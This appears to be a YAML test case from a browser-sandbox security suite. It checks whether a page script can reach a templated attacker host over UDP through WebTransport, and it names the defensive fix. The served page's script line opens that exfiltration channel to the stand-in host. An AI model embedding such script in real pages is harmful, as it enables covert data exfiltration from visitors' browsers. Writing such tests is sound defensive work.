id: browser/webtransport
kind: hostile
purpose: Sends QUIC over UDP to the attacker with WebTransport.
severity: high
references: [T1048]
success: { arrived: attacker-udp }
fix: Give the browser a network of its own, from which no UDP leaves.
page:
  serve:
    /story:
      text: |
        <h1>Today's news</h1>
        <script>
          if (isSecureContext) attempt(() => new WebTransport("https://{{attacker-udp.host}}:{{attacker-udp.port}}/{{mark}}").ready);
        </script>
  actions:
    - open: "{{secure-site.origin}}/story"
